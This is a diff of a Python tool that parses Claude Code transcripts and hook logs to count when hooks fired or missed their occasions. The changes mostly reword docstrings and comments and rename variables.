     return TranscriptRun(event, verdict, labels, hook_message(verdict, result))
 
 
 def parse_refusal(event: str, text: str) -> TranscriptRun:
-    """Read a block from `[COMMAND]: stderr`, or from a JSON reason, which names no hook."""
+    """Parse the message of a block into a run.
+
+    After exit code 2, the message is `[COMMAND]: STDERR`. After a JSON answer it is only the
+    reason, which names no hook, so the run has no labels.
+    """
     plugin = FROM_PLUGIN.search(text)
     text = FROM_PLUGIN.sub("", text)
-    # The command may itself hold "]: ", so each of the first few is a place where it may end.
-    ends = [found.start() for found in islice(re.finditer(r"\]: ", text), 8)]
-    if not (text.startswith("[") and ends):
+    # The command itself may contain "]: ", so each of the first 8 matches gives a candidate label.
+    label_ends = [match.start() for match in islice(re.finditer(r"\]: ", text), 8)]
+    if not (text.startswith("[") and label_ends):
         return TranscriptRun(event, Verdict("block"), message=text)
     stderr = text.partition("]: ")[2]
     verdict = judge(event, {}, Result(2, stderr=stderr))
     if failure := FAILED_CLOSED.match(stderr):  # the hook failed, and "onFailure" made that a block
-        status = None if failure[1] == "timed out" else 1
+        status = None if failure[1] == "timed out" else 1  # to `judge`, None is a timeout
         fault = judge(event, {}, Result(status, stderr=stderr)).fault
         verdict = Verdict("block", fault)
-    labels = [text[1:end] for end in ends]
+    labels = [text[1:end] for end in label_ends]
     return TranscriptRun(event, verdict, labels, text, plugin=plugin[1] if plugin else "")
 
 
 def parse_attachment(attachment: Json) -> TranscriptRun | None:
-    """Read the client's record of one hook's run. None if it says nothing of the hook."""
+    """Parse a transcript attachment about one hook run.
+
+    Returns None if the attachment shows no result of the hook. Raises UnknownRecord for an unknown
+    type of attachment.
+    """
     kind = attachment["type"]
     event = attachment.get("hookEvent") or attachment["hookName"].partition(":")[0]
     if kind in ("hook_success", "hook_non_blocking_error"):
@@ -9769,6 +10657,7 @@ def parse_attachment(attachment: Json) -> TranscriptRun | None:
 
 
 def runs_in_attachment(attachment: Json) -> Iterator[TranscriptRun]:
+    """Yield the hook run that an attachment describes, if any, with its subject and duration."""
     kind = str(attachment.get("type"))
     is_about_a_hook = "hook" in kind.split("_") and kind not in REPEATING_ATTACHMENTS
     if is_about_a_hook and (run := parse_attachment(attachment)):
@@ -9780,7 +10669,10 @@ def runs_in_attachment(attachment: Json) -> Iterator[TranscriptRun]:
 
 
 def runs_in_system_record(record: Json, stop: str) -> Iterator[TranscriptRun]:
-    """Yield the runs in a summary of Stop hooks, or in the notice of a blocked prompt."""
+    """Yield the hook runs in a summary of Stop hooks, or in the notice of a blocked prompt.
+
+    `stop` is this conversation's stop event: "Stop" or "SubagentStop".
+    """
     for info in as_list(record.get("hookInfos")):  # a Stop hook that blocked has no duration
         if "durationMs" in info:
             run = TranscriptRun(stop, Verdict("pass"), [info["command"]], call=record["toolUseID"])
@@ -9796,7 +10688,10 @@ def runs_in_system_record(record: Json, stop: str) -> Iterator[TranscriptRun]:
 
 
 def runs_in_user_record(record: Json, stop: str) -> Iterator[TranscriptRun]:
-    """Yield the blocks that the model was told of: by a Stop hook, or before a call."""
+    """Yield the blocks that were reported to the model: of a stop, or of a tool call.
+
+    `stop` is this conversation's stop event: "Stop" or "SubagentStop".
+    """
     content = dig(record, "message", "content")
     is_clients_own_text = isinstance(content, str) and record.get("isMeta")
     if is_clients_own_text and content.startswith(f"{STOP_FEEDBACK}["):
@@ -9810,7 +10705,7 @@ def runs_in_user_record(record: Json, stop: str) -> Iterator[TranscriptRun]:
         run = parse_refusal(event, BLOCK_LEAD.sub("", text, count=1))
         if BAD_REWRITE.match(text):
             run.verdict.fault = Fault("bad-output", "updatedInput does not fit the tool")
-            # These two faults also show in the record of the hook's own run, and count there.
+            # Skip these two errors: they are already counted from the hook's own run record.
             if "required parameter" in text or "`timeout`" in text:
                 return
         run.call = block["tool_use_id"]
@@ -9818,6 +10713,7 @@ def runs_in_user_record(record: Json, stop: str) -> Iterator[TranscriptRun]:
 
 
 def runs_in(record: Json) -> Iterator[TranscriptRun]:
+    """Yield the hook runs that one transcript record describes."""
     stop = "SubagentStop" if record.get("isSidechain") else "Stop"
     if record.get("type") == "attachment":
         return runs_in_attachment(record["attachment"])
@@ -9827,19 +10723,20 @@ def runs_in(record: Json) -> Iterator[TranscriptRun]:
 
 
 def first_text(content: Any) -> str:
+    """Return the text of message content, which is a string or a list whose first block is used."""
     if isinstance(content, list) and content:
         return str(dig(content[0], "text"))
     return str(content)
 
 
 class RunSummary(NamedTuple):
-    """What may be cached of a run in a transcript: enough to count it, and no content."""
+    """The cacheable part of a `TranscriptRun`: enough to count the run, but no content."""
 
     event: str
     subject: str | None
-    labels: tuple[str, ...]  # as digests
+    labels: tuple[str, ...]  # each as its `label_digest`
     plugin: str
-    is_bare: bool  # it surely ran unwrapped, so the log cannot have it
+    is_bare: bool  # the label lacks our prefix, so the hook ran unwrapped and is not in the log
     effect: str
     fault: str | None
     detail: str | None
@@ -9851,12 +10748,15 @@ class RunSummary(NamedTuple):
 
 
 def label_form(label: str) -> ShellForm:
-    """Read a label, which is what a transcript calls a hook, as a command that may be wrapped."""
+    """Parse a label (a hook's name in a transcript) as a shell command that may have our prefix."""
     return ShellForm(label.replace("\N{SYMBOL FOR NEWLINE}", "\n"))
 
 
 def label_digest(label: str) -> str:
-    """Digest a label's visible characters, since some records have stand-ins for the others."""
+    """Return a digest for comparing labels, ignoring our prefix and any invisible characters.
+
+    Some records spell an invisible character as a placeholder, so placeholders are removed too.
+    """
     text = SHOWN_CONTROL.sub("", label_form(label).command)
     if not text.isprintable():
         text = "".join(filter(str.isprintable, text))
@@ -9866,12 +10766,16 @@ def label_digest(label: str) -> str:
 def summary_of(run: TranscriptRun) -> RunSummary:
     labels = tuple(map(label_digest, run.labels))
     is_bare = bool(run.labels) and not label_form(run.labels[0]).is_wrapped
-    facts = verdict_fields(run.verdict)
-    return RunSummary(run.event, run.subject, labels, run.plugin, is_bare, **facts)
+    verdict_values = verdict_fields(run.verdict)
+    return RunSummary(run.event, run.subject, labels, run.plugin, is_bare, **verdict_values)
 
 
 def labels_of(hook: Hook) -> set[str]:
-    """Return everything that the client calls a hook in its records."""
+    """Return every label by which a transcript may refer to a hook.
+
+    A label is the hook's command, status message, URL or host, with or without its `${NAME}`
+    placeholders expanded.
+    """
     labels = {hook.identity.command, str(hook.handler.get("statusMessage", ""))}
     if isinstance(hook.form, ExecForm):
         labels.remove(hook.identity.command)
@@ -9886,15 +10790,16 @@ def labels_of(hook: Hook) -> set[str]:
 
 @cache
 def hooks_by_label(inventory: Inventory, start: Project) -> dict[str, list[Hook]]:
-    found = defaultdict(list)
+    """Index, by `label_digest`, the hooks that a session started in `start` could load."""
+    index = defaultdict(list)
     for hook in candidate_hooks(inventory, start):
         for label in labels_of(hook):
-            found[label_digest(label)].append(hook)
-    return found
+            index[label_digest(label)].append(hook)
+    return index
 
 
 def could_have_run(hook: Hook, summary: RunSummary, agent: str) -> bool:
-    """Whether a run in a transcript could be this hook's."""
+    """Whether a hook's plugin, event, agent and matcher all fit a run from a transcript."""
     plugin = hook.source.plugin
     if summary.plugin and summary.plugin != (plugin and plugin.name):
         return False
@@ -9906,7 +10811,10 @@ def could_have_run(hook: Hook, summary: RunSummary, agent: str) -> bool:
 def hooks_of_run(
     summary: RunSummary, start: Project, agent: str, inventory: Inventory
 ) -> list[Hook]:
-    """Return the hook that a run was of, with its merged copies. Empty if several could be."""
+    """Return the hook that made a run, with any twins that Claude Code merges with that hook.
+
+    The list is empty if no hook fits the run, or if several different hooks do.
+    """
     named: list[Hook] = []
     for label in summary.labels:
         named += hooks_by_label(inventory, start).get(label, ())
@@ -9916,15 +10824,16 @@ def hooks_of_run(
 
 
 # --- Transcripts ---
-# The client keeps a transcript of each conversation. They show which occasions arose, and how hooks
-# that are not wrapped ended.
+# Claude Code keeps a transcript of each conversation. Transcripts show which occasions arose, and
+# how unwrapped hooks ended.
 
+# A tool result that starts with one of these belongs to a call that never started.
 NEVER_STARTED = (
     "<tool_use_error>",
     "[Request interrupted",
     "The user doesn't want to take this action",
 )
-SKILL_INVOKED = "skill"  # noted like an event
+SKILL_INVOKED = "skill"  # a pseudo-event in `Transcript.occasions`; its subject is the skill
 
 UNTIMED_SECONDS = 60  # how long before its record a hook with no duration is taken to have started
 # A line without any of these is about no call, prompt or hook, and need not be parsed.
@@ -9935,34 +10844,34 @@ RELEVANT_LINE = re.compile(
 
 @cache
 def occasion_key(event: str, subject: str | None) -> tuple[str, str | None]:
-    """Return one tuple for all transcripts to share, which halves their memory."""
+    """Return (event, subject), interned. Sharing the tuples halves the memory of transcripts."""
     return event, subject
 
 
 @dataclass
 class Transcript:
-    """When each kind of occasion arose in one conversation. No content is kept.
+    """A summary of one conversation's transcript: when occasions arose and hooks ran.
 
-    Its fields are cached, so they hold only what marshal can.
+    No content is kept. The fields are cached with marshal, so they hold only built-in types.
     """
 
     session: str = ""  # the path of the main conversation's transcript
-    mark: tuple[int, ...] = ()  # a `Bookmark`
+    mark: tuple[int, ...] = ()  # how far the file has been read: a `Bookmark` as a plain tuple
     start: str | None = None  # the folder that the client was started in
-    began: float = 0
-    last: float = 0
-    loads_settings: bool = True
+    began: float = 0  # the time of the first record
+    last: float = 0  # the time of the latest occasion
+    loads_settings: bool = True  # False for an SDK session, which may not load the settings files
     agent: str = "main"
-    meta: Json = field(default_factory=dict)  # a subagent's
+    meta: Json = field(default_factory=dict)  # for a subagent, fields from its .meta.json file
     awaited: dict[str, PendingCall] = field(default_factory=dict)  # calls with no result yet, by id
-    # The times at which each event came, with each subject.
+    # (event, subject) -> the times at which that occasion arose
     occasions: dict[tuple[str, str | None], list[float]] = field(default_factory=dict)
     runs: dict[tuple[Any, ...], list[RunTimes]] = field(default_factory=dict)  # by `RunSummary`
-    stop_labels: list[str] = field(default_factory=list)  # digests of the latest Stop hooks' runs
-    unread: int = 0  # records that are damaged, or of an unknown kind
+    stop_labels: list[str] = field(default_factory=list)  # digests of recent Stop hook runs
+    unread: int = 0  # the number of records that are damaged, or of an unknown kind
 
     def catch_up(self, path: str, slug: str) -> None:
-        """Read what has been added to the file."""
+        """Read the lines that were appended to the file since the last read."""
         offset = Bookmark(*self.mark).offset
         for block in blocks_of(path, offset):
             if is_unfinished(block):
@@ -9974,7 +10883,7 @@ class Transcript:
         self.mark = tuple(Bookmark.at(path, offset))
 
     def is_worth_parsing(self, line: bytes) -> bool:
-        """Whether a line may be about a call or a hook, or is damaged. Others are not parsed."""
+        """Whether a line may be about a call or a hook, gives the start folder, or is damaged."""
         if RELEVANT_LINE.search(line) or (not self.start and b'"cwd"' in line):
             return True
         looks_whole = line.startswith(b"{") and line.rstrip().endswith(b"}")
@@ -9990,10 +10899,10 @@ class Transcript:
         """Add a hook's run, with the earliest time at which it may have started."""
         # A Stop hook's run may be recorded twice: by itself, and in the summary of the stop.
         if run.event in STOP_EVENTS and run.call:
-            label = label_digest(f"{run.call} {run.labels[:1]}")
-            if label in self.stop_labels:
+            run_key = label_digest(f"{run.call} {run.labels[:1]}")
+            if run_key in self.stop_labels:
                 return
-            self.stop_labels = [*self.stop_labels[-100:], label]
+            self.stop_labels = [*self.stop_labels[-100:], run_key]
         began = earliest_start(run, when)
         if call := self.awaited.get(run.call or ""):
             run.subject, began, _ = call  # the call's tool, and the time at which it was made
@@ -10001,6 +10910,7 @@ class Transcript:
         self.runs.setdefault(summary, []).append((began, when, run.ms))
 
     def note(self, event: str, subject: str | None, when: float) -> None:
+        """Record that an occasion arose at the time `when`."""
         self.occasions.setdefault(occasion_key(event, subject), []).append(when)
         self.last = max(self.last, when)
 
@@ -10012,9 +10922,9 @@ class Transcript:
         self.began = self.began or when
         if not self.start and slug_of(record.get("cwd", "")) == slug[:200]:
             self.start = record["cwd"]
-        if record.get("entrypoint") in ("sdk-ts", "sdk-py"):  # such programs choose their settings
+        if record.get("entrypoint") in ("sdk-ts", "sdk-py"):  # SDK programs pick their settings
             self.loads_settings = False
-        if not record.get("isSidechain"):
+        if not record.get("isSidechain"):  # a sidechain is a subagent's conversation
             self.add_turn(record, when)
         for run in runs_in(record):
             self.add_run(run, when)
@@ -10022,12 +10932,14 @@ class Transcript:
             self.add_block(block, record, when)
 
     def add_turn(self, record: Json, when: float) -> None:
+        """Record a Stop or UserPromptSubmit occasion, if the record ends or starts a turn."""
         if record.get("subtype") == "stop_hook_summary":
             self.note("Stop", None, when)
         if record.get("promptSource") and not record.get("isMeta"):
             self.note("UserPromptSubmit", None, when)
 
     def add_block(self, block: Json, record: Json, when: float) -> None:
+        """Handle one content block of a message: a tool call, or the result of a pending call."""
         if block.get("type") == "tool_use":
             skill = block["name"] == "Skill" and dig(block, "input", "skill")
             self.awaited[str(block["id"])] = str(block["name"]), when, str(skill or "")
@@ -10035,30 +10947,35 @@ class Transcript:
             self.finish_call(block, record, when)
 
     def finish_call(self, result: Json, record: Json, when: float) -> None:
-        """Count a call now that it has a result: its hooks have run, or never will."""
-        tool, called, skill = self.awaited.pop(result["tool_use_id"])
+        """Record the occasions of a tool call whose result has arrived.
+
+        This waits for the result because, by then, the call's hooks have either run or never will.
+        """
+        tool, called_at, skill = self.awaited.pop(result["tool_use_id"])
         text = first_text(result.get("content"))
         if text.startswith(NEVER_STARTED):
             return
-        self.note("PreToolUse", tool, called)
+        self.note("PreToolUse", tool, called_at)
         was_accepted = dig(record, "permissionDecision", "decision") == "accept"
         if not result.get("is_error"):
-            self.note("PostToolUse", tool, called)
+            self.note("PostToolUse", tool, called_at)
             if skill:
                 self.note(SKILL_INVOKED, skill, when)
-        elif was_accepted or text.startswith("Exit code"):
-            self.note("PostToolUseFailure", tool, called)
+        elif was_accepted or text.startswith("Exit code"):  # the tool ran, and then failed
+            self.note("PostToolUseFailure", tool, called_at)
 
     def read_meta(self, path: str) -> None:
+        """Load a subagent's .meta.json file, unless the subagent is known to have finished."""
         if not self.meta.get("finished"):
             meta = read_json(path.removesuffix(".jsonl") + ".meta.json")
             self.meta = {key: meta.get(key) for key in ("agentType", "toolUseId", "finished")}
 
     def join(self, session: Transcript) -> None:
-        """Complete a subagent's transcript from its session's.
+        """Complete this subagent's transcript with facts from its parent session's transcript.
 
-        It notes the agent's start, and its stop if it has surely finished. Then it takes the
-        session's folder and starting time, since a subagent has the session's settings.
+        Records a SubagentStart occasion, and a SubagentStop if the subagent has certainly finished.
+        Then copies the session's folder and start time, since a subagent uses the session's
+        settings.
         """
         self.agent = str(self.meta["agentType"] or "?")
         if call := str(self.meta["toolUseId"] or ""):
@@ -10069,24 +10986,27 @@ class Transcript:
 
 
 def earliest_start(run: TranscriptRun, end: float) -> float:
+    """Return the earliest time at which a run that was recorded at `end` may have started."""
     if run.ms is None:
         return end - (DEFAULT_TIMEOUT if run.may_be_late else UNTIMED_SECONDS)
     return end - run.ms / 1000
 
 
 def slug_of(folder: str) -> str:
-    """/home/me/my.app -> -home-me-my-app. Of a long slug, only the first 200 characters."""
+    """Return Claude Code's name for a folder, cut to 200 characters: /me/my.app -> -me-my-app."""
     return re.sub(r"[^A-Za-z0-9]", "-", folder)[:200]
 
 
 class TranscriptFile(NamedTuple):
+    """The location of one transcript. `Transcript` is the summary of its content."""
+
     path: str
-    session: str
-    slug: str
+    session: str  # the path of the session's main transcript; equals `path` except for a subagent
+    slug: str  # Claude Code's name for the folder that the session started in; see `slug_of`
 
 
 def slugs() -> list[str]:
-    """List the client's names for the folders that it has been started in."""
+    """List the slug of every folder that Claude Code has been started in."""
     return names_in(f"{USER_SCOPE.folder}/projects")
 
 
@@ -10096,7 +11016,7 @@ def transcript_files(slug: str) -> Iterator[TranscriptFile]:
     A session is in ID.jsonl, and its subagents are somewhere under the folder ID beside it.
     """
     top = f"{USER_SCOPE.folder}/projects/{slug}"
-    todo = [(top, "")]  # each folder, with the session that it belongs to; this grows as we go
+    todo = [(top, "")]  # (folder, its session's transcript path); the loop appends subfolders
     for folder, session in todo:
         with contextlib.suppress(OSError):
             for entry in sorted(os.scandir(folder), key=attrgetter("name")):
@@ -10111,7 +11031,10 @@ def all_transcript_files() -> Iterator[TranscriptFile]:
 
 
 def read_transcript(file: TranscriptFile, cached: Json | None, since: float) -> Transcript:
-    """Bring a cached transcript up to date. Start again if the file has been rewritten."""
+    """Return a file's Transcript, updating the `cached` fields with any new lines.
+
+    A rewritten file is read from the start. A file last modified before `since` is not read.
+    """
     transcript = Transcript(**cached) if cached else Transcript(file.session)
     mark = Bookmark(*transcript.mark)
     with contextlib.suppress(OSError):
@@ -10121,77 +11044,91 @@ def read_transcript(file: TranscriptFile, cached: Json | None, since: float) -> 
                 transcript = Transcript(file.session)
             if status.st_mtime >= since:
                 transcript.catch_up(file.path, file.slug)
-    if file.path != file.session:
+    is_subagent = file.path != file.session
+    if is_subagent:
         transcript.read_meta(file.path)
     return transcript
 
 
 def read_transcripts(slug: str, since: float) -> list[Transcript]:
-    """Sum up one folder's transcripts. The cache remembers how far each file has been read."""
+    """Return a Transcript for each conversation under one slug, and update their cache."""
     cache_name = f"transcripts-{digest(slug)}"
     cached = load_cache(cache_name) or {}
-    found: dict[str, Transcript] = {}
+    by_path: dict[str, Transcript] = {}
     has_changed = False
     for file in transcript_files(slug):
-        before = cached.get(file.path)
-        transcript = found[file.path] = read_transcript(file, before, since)
-        if not before or transcript.mark != before["mark"]:
-            progress(f"reading transcripts: {len(found):,} done in {slug}")
+        cached_fields = cached.get(file.path)
+        transcript = by_path[file.path] = read_transcript(file, cached_fields, since)
+        if not cached_fields or transcript.mark != cached_fields["mark"]:
+            progress(f"reading transcripts: {len(by_path):,} done in {slug}")
             has_changed = True
     progress()
-    if has_changed or len(found) != len(cached):
-        save_cache(cache_name, {path: vars(transcript) for path, transcript in found.items()})
-    for path, transcript in found.items():
-        if path != transcript.session:
-            transcript.join(found.get(transcript.session) or Transcript())
-    return list(found.values())
+    if has_changed or len(by_path) != len(cached):
+        save_cache(cache_name, {path: vars(transcript) for path, transcript in by_path.items()})
+    for path, transcript in by_path.items():
+        is_subagent = path != transcript.session
+        if is_subagent:
+            transcript.join(by_path.get(transcript.session) or Transcript())
+    return list(by_path.values())
 
 
 # --- Occasions ---
 
 RELOAD_SECONDS = 5  # a running client takes a second or two to notice new settings
-CLOCK_SLACK = 600  # seconds by which a time may lie ahead before it is put down to a wrong clock
-MISSES_TO_BE_SURE = 3
+CLOCK_SLACK = 600  # a timestamp more than this many seconds in the future means a wrong clock
+MISSES_TO_BE_SURE = 3  # fewer missed occasions than this, all in one session, prove nothing
 FOREVER = float("inf")
 
 SEEN_EVENTS = """PreToolUse PostToolUse PostToolUseFailure UserPromptSubmit SessionStart Stop
     SubagentStart SubagentStop""".split()  # the events that transcripts show
-UNSURE_FIELDS = ("if", "once", "async", "asyncRewake")  # with these, an occasion may leave no trace
+# A hook with any of these handler fields may have an occasion and yet leave no record.
+UNSURE_FIELDS = ("if", "once", "async", "asyncRewake")
 
 
 class MissedCalls(NamedTuple):
-    """Occasions that passed without a firing."""
+    """How many occasions have passed, since the time `since`, without the hook firing."""
 
     calls: int
     since: float
-    is_sure: bool = True  # False if all are in one session, which may have run without hooks
+    is_sure: bool = True  # False if all were in one session, which may have had hooks off
 
 
 def zero_if_future(when: float) -> float:
-    """Return 0 for a time from a wrong clock, after which nothing would ever count."""
+    """Return `when`, or 0 if it is so far in the future that the clock must have been wrong.
+
+    Used as the start of a period, a future time would exclude every real event.
+    """
     return when if when <= time.time() + CLOCK_SLACK else 0
 
 
 def active_between(hook: Hook, transcript: Transcript, after: float) -> tuple[float, float]:
-    """Return the span after `after` in which a conversation surely had a hook as it is now."""
+    """Return the (begin, end) times between which a hook was certainly active in a conversation.
+
+    Only the time after `after` is considered. The span is (0, 0) if there was no such time.
+    """
     never = (0.0, 0.0)
-    if transcript.began <= after:  # a running client reloads settings, but not frontmatter
+    if transcript.began <= after:
+        # The session was already running. It reloads settings files, but not frontmatter.
         if hook.source.kind.is_frontmatter:
             return never
         return (after + RELOAD_SECONDS, FOREVER)
     if hook.source.kind.active != ONCE_INVOKED:
         return after, FOREVER
-    invoked = transcript.occasions.get((SKILL_INVOKED, hook.source.name))
-    if not invoked or transcript.agent != "main" or "context" in hook.document.data:
+    # A skill's hook is active once the skill is invoked. A skill with `context: fork` runs outside
+    # the main conversation.
+    invoked_times = transcript.occasions.get((SKILL_INVOKED, hook.source.name))
+    if not invoked_times or transcript.agent != "main" or "context" in hook.document.data:
         return never
-    # A resumed session has lost its skills' hooks, so only this turn counts.
-    prompts = transcript.occasions.get(("UserPromptSubmit", None), [])
-    return invoked[0], min((when for when in prompts if when > invoked[0]), default=FOREVER)
+    # A resumed session loses its skills' hooks, so the span ends at the next prompt.
+    prompt_times = transcript.occasions.get(("UserPromptSubmit", None), [])
+    return invoked_times[0], min(
+        (when for when in prompt_times if when > invoked_times[0]), default=FOREVER
+    )
 
 
 def firings_after(series: Series, after: float) -> int:
     """Count the firings after a time, but not those that a wrong clock has put in the future."""
-    if series.first > after and zero_if_future(series.last):  # all of them count
+    if series.first > after and zero_if_future(series.last):  # every firing is in range
         return len(series.times)
     latest = time.time() + CLOCK_SLACK
     return sum(after < when <= latest for when in series.times)
@@ -10199,7 +11136,10 @@ def firings_after(series: Series, after: float) -> int:
 
 @cache
 def switched_at(project: Project) -> float:
-    """Return the last change to a file that can turn all hooks off in a project."""
+    """Return when a settings file that could disable all of a project's hooks last changed.
+
+    For a missing project file, its folder's time is used, since the file may have been deleted.
+    """
     times = [changed_at(USER_SCOPE.settings_path)]
     for file in own_settings(project):
         times.append(changed_at(file.path) or changed_at(file.path.parent))
@@ -10207,54 +11147,65 @@ def switched_at(project: Project) -> float:
 
 
 class Occasions:
-    """The occasions that hooks had. Whatever is doubtful is left out, so `dead` can be believed."""
+    """Counts the occasions on which hooks should have fired, from the transcripts and the log.
+
+    Doubtful occasions are left out, so that a hook is never wrongly reported as dead.
+    """
 
     def __init__(self, workspace: Workspace) -> None:
         self.inventory = workspace.inventory
         self.state = workspace.state
         self.log = workspace.log
         self.since = workspace.since
-        repaired = zero_if_future(self.state.data.get("repaired", 0))
-        self.trusted_since = max(self.since, complete_since(), repaired)
+        # Firings may be missing from before log files were pruned or the launcher was repaired.
+        repaired_at = zero_if_future(self.state.data.get("repaired", 0))
+        self.trusted_since = max(self.since, complete_since(), repaired_at)
         self.changed_at = cache(changed_at)
 
         self.transcripts: dict[Project, list[Transcript]] = {}
-        for start, found in workspace.transcripts.items():
-            self.transcripts[start] = [each for each in found if each.loads_settings]
+        for start, transcripts in workspace.transcripts.items():
+            self.transcripts[start] = [
+                transcript for transcript in transcripts if transcript.loads_settings
+            ]
 
     @cache
     def logged(self, event: str, project: Project) -> list[Series]:
-        """Return the firings on an event in the sessions that loaded a project's settings."""
-        found = self.log.by_event[event, project.tag]
-        return [series for series in found if not (series.away and project.root)]
+        """Return an event's logged series from the sessions that loaded a project's settings."""
+        on_event = self.log.by_event[event, project.tag]
+        is_user_scope = not project.root  # user settings load wherever a session starts
+        return [series for series in on_event if is_user_scope or not series.away]
 
     def wrapped_at(self, hook: Hook) -> float:
+        """Return when `install` wrapped a hook or, if that is unknown, when its file changed."""
         note = self.state.wrap_note(hook)
         return (note and zero_if_future(note.since)) or self.changed_at(hook.path)
 
     def missed(self, hook: Hook, last_fired: float) -> MissedCalls:
-        """Count the occasions that have passed since a hook last fired.
+        """Count the occasions that have passed since a hook last fired (0 for never).
 
-        1. Counting starts when it surely was wrapped and registered as it is now. Before its file
-           last changed, another branch or a setting may have had it off.
-        2. The transcripts and the other hooks' firings each give a count, and the larger holds.
+        1. Counting starts once the hook was certainly wrapped and registered in its present form.
+           Before its file last changed, another branch or a setting may have disabled the hook.
+        2. The transcripts and the other hooks' firings each give a count. The larger is used.
         3. For a hook that has fired before, a few misses in one session prove nothing.
         """
         wrapped_at = self.wrapped_at(hook)
         since = max(self.trusted_since, wrapped_at, self.changed_at(hook.path), last_fired)
-        sessions = self.count_per_session(hook, max(since, last_fired + RELOAD_SECONDS))
-        in_log = self.count_in_log(hook, since + RELOAD_SECONDS)
-        missed = MissedCalls(max(in_log, sum(sessions.values())), since)
+        misses_by_session = self.count_per_session(hook, max(since, last_fired + RELOAD_SECONDS))
+        misses_in_log = self.count_in_log(hook, since + RELOAD_SECONDS)
+        missed = MissedCalls(max(misses_in_log, sum(misses_by_session.values())), since)
         if not last_fired:
             return max(missed, self.missed_beside_peers(hook, wrapped_at), key=attrgetter("calls"))
-        if missed.calls < MISSES_TO_BE_SURE and len(sessions) < 2:
+        if missed.calls < MISSES_TO_BE_SURE and len(misses_by_session) < 2:
             return MissedCalls(0, since)
-        return missed._replace(is_sure=in_log >= MISSES_TO_BE_SURE or len(sessions) > 1)
+        return missed._replace(
+            is_sure=misses_in_log >= MISSES_TO_BE_SURE or len(misses_by_session) > 1
+        )
 
     def missed_beside_peers(self, hook: Hook, wrapped: float) -> MissedCalls:
-        """Count the firings of hooks wrapped at the same time in the same file.
+        """Count a hook's missed occasions from the firings of its peers.
 
-        They show that the client had loaded the file.
+        Peers are hooks on the same event, in the same file, that were wrapped at the same time
+        (`wrapped`). A peer's firing proves that Claude Code had loaded the file.
         """
         since = max(self.trusted_since, wrapped)
         peers = self.wrapped_together(hook.source)[hook.event, wrapped]
@@ -10269,36 +11220,43 @@ class Occasions:
         return ids
 
     def count_in_log(self, hook: Hook, after: float, peers: set[str] | None = None) -> int:
-        """Count the occasions that other hooks' firings show, or only those of the `peers`.
+        """Count a hook's occasions after `after`, going by other hooks' logged firings.
 
-        Several hooks may fire on one occasion, so for each tool only the busiest series counts.
+        If `peers` is given, only the hooks with those ids are used. Several hooks may fire on one
+        occasion, so for each project and subject only the series with the most firings counts.
         """
-        if hook.source.kind.is_frontmatter:  # no record says whether it had been loaded
+        if hook.source.kind.is_frontmatter:  # the log does not say whether the hook was loaded
             return 0
-        if hook.project.is_worktree:  # its records and the main checkout's have one tag
+        if hook.project.is_worktree:  # a worktree shares its tag with the main checkout
             return 0
         busiest: dict[tuple[str | None, str | None], int] = defaultdict(int)
         for series in self.logged(hook.event, hook.project):
             if series.last > after and shows_occasions_for(series, hook, peers):
-                kind = series.tag, series.subject
-                busiest[kind] = max(busiest[kind], firings_after(series, after))
+                tag_and_subject = series.tag, series.subject
+                busiest[tag_and_subject] = max(
+                    busiest[tag_and_subject], firings_after(series, after)
+                )
         return sum(busiest.values())
 
     def conversations(self, hook: Hook, after: float) -> Iterator[tuple[Project, Transcript]]:
-        """Yield the conversations that had a hook and went on past a time, with their folders."""
-        folders = [hook.project] if hook.project.root else list(self.transcripts)
+        """Yield (start folder, transcript) for each conversation that loaded a hook.
+
+        Conversations with no activity after the time `after` are left out.
+        """
+        is_user_scope = not hook.project.root
+        folders = list(self.transcripts) if is_user_scope else [hook.project]
         for folder in folders:
             transcripts = self.transcripts.get(folder)
             if not transcripts or why_not_loaded(self.inventory, hook, folder):
                 continue
             for transcript in transcripts:
                 if max(transcript.last, transcript.began) <= after:
-                    break  # the rest are older still
+                    break  # the transcripts are sorted newest first
                 if hook.agent in (None, transcript.agent):
                     yield folder, transcript
 
     def count_per_session(self, hook: Hook, after: float) -> dict[str, int]:
-        """Count a hook's occasions in each session that had any."""
+        """Map each session to its number of occasions for a hook after `after`, omitting zeros."""
         sessions: dict[str, int] = defaultdict(int)
         for folder, transcript in self.conversations(hook, after):
             begin, end = active_between(hook, transcript, max(after, switched_at(folder)))
@@ -10307,11 +11265,14 @@ class Occasions:
         return sessions
 
     def times_since(self, hook: Hook, after: float) -> list[float] | None:
-        """List when a hook had an occasion. None if transcripts do not show those of its kind."""
+        """List the times of a hook's occasions after `after`, according to the transcripts.
+
+        Returns None if transcripts cannot show reliably when this hook should have fired.
+        """
         if hook.event not in SEEN_EVENTS or any(map(hook.handler.get, UNSURE_FIELDS)):
             return None
         if hook.event == "SessionStart" and not hook.accepts("startup"):
-            return None
+            return None  # only a session's first start is known, not a resume or a compaction
         times = []
         for _, transcript in self.conversations(hook, after):
             times += occasions_after(hook, transcript, after)
@@ -10319,7 +11280,7 @@ class Occasions:
 
     def tool_calls(self, transcripts: Iterable[Transcript]) -> Counter[tuple[str, str]]:
         """Count the tool calls in some conversations, per agent and tool."""
-        found: dict[tuple[str, str], int] = defaultdict(int)
+        counts: dict[tuple[str, str], int] = defaultdict(int)
         for transcript in transcripts:
             if transcript.last < self.since:
                 continue
@@ -10327,12 +11288,15 @@ class Occasions:
                 if event == "PreToolUse" and tool:
                     if transcript.began < self.since:
                         times = [when for when in times if when >= self.since]
-                    found[transcript.agent, tool] += len(times)
-        return +Counter(found)  # the plus drops the counts of zero
+                    counts[transcript.agent, tool] += len(times)
+        return +Counter(counts)  # the plus drops the counts of zero
 
     @cached_property
     def subdirectories(self) -> dict[str | None, list[Project]]:
-        """For each root, the folders below it where a client was started without its settings."""
+        """Map each project root to the subdirectories in which sessions were started.
+
+        Such sessions do not load the root's settings. Claude Code's own worktrees are left out.
+        """
         below = defaultdict(list)
         for start in self.transcripts:
             root = nearest_with(str(start.root), (".claude/settings.json", ".git"))
@@ -10349,11 +11313,11 @@ class Occasions:
         return sum(self.tool_calls(transcripts).values())
 
     def worktree_calls(self, project: Project) -> dict[str, int]:
-        """Count the tool calls in each of a project's worktrees that has no settings.
+        """Count the tool calls in each of a project's worktrees that has no settings file.
 
-        A session that entered one from the root has kept the root's hooks.
+        A session that used EnterWorktree is skipped, since it kept the hooks of the project root.
         """
-        found: Counter[str] = Counter()
+        calls_by_tree: Counter[str] = Counter()
         if not self.inventory.has_root_only_hooks(project):
             return {}
         for tree in project.worktrees():
@@ -10361,11 +11325,11 @@ class Occasions:
                 continue
             for transcript in self.transcripts.get(tree, ()):
                 if ("PreToolUse", "EnterWorktree") not in transcript.occasions:
